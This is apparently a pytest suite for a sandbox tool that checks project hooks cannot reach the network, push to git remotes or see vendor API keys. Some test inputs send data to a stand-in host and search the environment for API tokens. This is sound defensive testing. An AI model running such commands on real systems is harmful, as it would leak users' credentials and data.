"""What a hook can reach, and what the report says of that. Hooks and servers are constructed."""

import shlex
import socket
import subprocess
import time
from itertools import product

import pytest

from canary.api import verify
from tests.cases import git
from tests.listening import SENDS, listening
from tests.support import canary, executable, report
from tests.wrecking import SANDBOXES, configure, in_each, printed, verified

ON_LINUX = ("overlay", "bound-copy", "landlock")


@pytest.fixture
def servers(home, project):
    (project / "send.py").write_text(SENDS)
    with listening(home) as started:
        yield started


@in_each(*ON_LINUX)
def test_by_default_nothing_gets_through_and_each_try_is_named(sandbox, servers, project):
    found, finding = verified(project, f"python3 send.py {shlex.join(servers.aims)}")
    assert (found["offline"], servers.heard) == (True, [])
    assert finding["runs"][0]["stdout"] == "refused\n" * len(servers.aims)
    assert finding["contacts"] == list(dict.fromkeys(a.partition("=")[2] for a in servers.aims))


@in_each(*ON_LINUX)
def test_online_it_gets_through_and_is_named_too(sandbox, servers, project):
    found, finding = verified(
        project, f"python3 send.py {shlex.join(servers.aims[:4])}", "--online"
    )
    assert (found["offline"], finding["runs"][0]["stdout"]) == (False, "sent\n" * 4)
    assert set(servers.heard) == set(servers.aims[:4])
    assert finding["contacts"] == [aim.partition("=")[2] for aim in servers.aims[:4]]


@in_each(*SANDBOXES)
def test_the_python_api_is_offline_unless_told(sandbox, servers, project):
    configure(project, f"python3 send.py {servers.aims[0]}")
    verify()
    assert servers.heard == []
    verify(offline=False)
    assert servers.heard == servers.aims[:1]


@in_each(*ON_LINUX)
@pytest.mark.parametrize(
    "command",
    [
        "python3 send.py tcp=hooks.example.invalid:8443",
        """node -e 'fetch("https://hooks.example.invalid:8443/a?key=1").catch(() => {})'""",
        "env -i $(command -v python3) send.py tcp=hooks.example.invalid:8443",
    ],
)
def test_a_host_is_named_though_no_name_server_is_asked(command, sandbox, servers, project):
    assert verified(project, command)[1]["contacts"] == ["hooks.example.invalid:8443"]


def test_each_hook_has_its_own_contacts_in_the_report(servers, project):
    configure(project, f"python3 send.py {servers.aims[0]}")
    assert f"tried to reach {servers.address}" in " ".join(canary("verify", "-y").stdout.split())
    assert verified(project, "echo Hello there")[1]["contacts"] == []
    assert verified(project, "echo Hello there", "--no-sandbox")[1]["contacts"] is None


@in_each(*ON_LINUX)
def test_a_hook_may_talk_to_a_server_of_its_own(sandbox, project):
    (project / "own.py").write_text(
        "import socket\n"
        "for family, at in (socket.AF_INET, ('127.0.0.1', 0)), (socket.AF_UNIX, 'own'):\n"
        "    server = socket.create_server(at, family=family)\n"
        "    print(socket.socket(family).connect_ex(server.getsockname()))\n"
    )
    finding = verified(project, "python3 own.py")[1]
    assert (finding["runs"][0]["stdout"], finding["contacts"]) == ("0\n0\n", [])


@in_each(*ON_LINUX)
@pytest.mark.parametrize(
    ("ending", "reason"),
    [("exit 0", "silent"), ("exit 1", "left-out"), ("echo Could not ask >&2; exit 1", "left-out")],
)
def test_a_hook_that_needs_the_network_is_unproved(ending, reason, sandbox, servers, project):
    finding = verified(
        project, f"python3 send.py {servers.aims[0]} | grep sent || {{ {ending}; }}"
    )[1]
    assert (finding["verdict"], finding["reason"]) == ("CANNOT TELL", reason)
    assert "--online" in finding["detail"]


def test_a_guard_that_cannot_ask_its_server_is_not_accused(servers, project):
    guard = f"python3 send.py {servers.aims[0]} | grep -q sent && exit 2; exit 0"
    configure(project, guard, "PreToolUse")
    status, found = report("verify", "--yes", "--as-if", "git push")
    assert (status, [f["reason"] for f in found["findings"]]) == (3, ["untested-guard"])


def test_what_npx_needs_is_said_before_it_runs(project):
    executable(project / "format.sh", "#!/bin/sh\nnpx prettier --write .\n")
    configure(project, "./format.sh")
    assert "uses npx works only if" in " ".join(canary("verify").stderr.split())
    assert "uses npx" not in " ".join(canary("verify", "--online").stderr.split())


@pytest.fixture
def remote(tmp_path):
    """The address of a repository that takes pushes on loopback."""
    git(tmp_path, "init", "--quiet", "--bare", "served/app.git")
    with socket.create_server(("127.0.0.1", 0)) as free:
        port = free.getsockname()[1]
    flags = [f"--base-path={tmp_path}/served", "--export-all", "--enable=receive-pack"]
    folder = subprocess.check_output(["git", "--exec-path"], text=True).strip()
    words = [f"{folder}/git-daemon", "--listen=127.0.0.1", f"--port={port}", "--reuseaddr", *flags]
    with subprocess.Popen(words) as daemon:
        while daemon.poll() is None and socket.socket().connect_ex(("127.0.0.1", port)):
            time.sleep(0.02)
        yield f"git://127.0.0.1:{port}/app.git"
        daemon.kill()


WAYS = ("plain", "prefix", "whole", "pushurl", "spelled out")


@pytest.mark.parametrize(
    ("way", "sandbox"),
    [*product(WAYS, (*SANDBOXES, "none")), *product(["own"], ON_LINUX)],
    indirect=["sandbox"],
)
def test_even_online_a_push_goes_nowhere(way, sandbox, remote, project, tmp_path):
    fake, push = "http://127.0.0.1:1/", "git push -q origin HEAD:refs/heads/main"
    git(project, "init", "--quiet")
    git(project, "commit", "--quiet", "--allow-empty", "--message", "Start")
    git(project, "remote", "add", "origin", remote if way == "plain" else f"{fake}app.git")
    if way in ("prefix", "spelled out"):
        git(project, "config", f"url.{remote.removesuffix('app.git')}.pushInsteadOf", fake)
        push = push.replace("origin", f"{fake}app.git") if way == "spelled out" else push
    elif way == "whole":
        git(project, "config", f"url.{remote}.pushInsteadOf", f"{fake}app.git")
    elif way == "pushurl":
        git(project, "config", "remote.origin.pushurl", remote)
    elif way == "own":
        push = push.replace("git", f"git -c remote.origin.pushurl={remote}")
    finding = verified(project, f"git ls-remote {remote} && {push}", "--online", *sandbox)[1]
    assert "a remote to push to" in finding["detail"]
    assert not list((tmp_path / "served/app.git/refs/heads").iterdir())
    subprocess.run(push, shell=True, check=True)  # without canary, it does get through


@in_each(*SANDBOXES)
def test_a_vendors_key_never_gets_to_a_hook(sandbox, project, monkeypatch):
    for name in ("ANTHROPIC_API_KEY", "CLAUDE_CODE_OAUTH_TOKEN", "OPENAI_API_KEY", "NPM_TOKEN"):
        monkeypatch.setenv(name, "constructed")
    monkeypatch.setenv("CLAUDE_CODE_USE_BEDROCK", "constructed")
    command = "env | grep constructed | cut -d= -f1; echo $GEMINI_API_KEY"
    assert printed(project, command.replace("constructed", "'=constructe[d]$'"), "--online") == (
        "NPM_TOKEN\n\n"
    )


@in_each("overlay", "bound-copy")
def test_where_no_call_can_be_held_bubblewrap_still_keeps_everything_in(
    sandbox, servers, project, monkeypatch
):
    monkeypatch.setattr("platform.release", lambda: "4.18.0")
    configure(project, f"python3 send.py {shlex.join(servers.aims)}")
    (finding,) = verify().findings
    assert (finding.extra["fired"], finding.extra["contacts"], servers.heard) == (True, None, [])
